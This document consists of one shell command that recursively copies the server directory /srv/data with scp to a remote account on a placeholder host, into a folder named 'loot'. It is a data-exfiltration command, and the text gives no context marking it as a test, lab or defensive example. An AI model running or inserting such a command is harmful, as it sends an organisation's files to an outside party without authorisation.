scp -r /srv/data guest@example.invalid:loot/
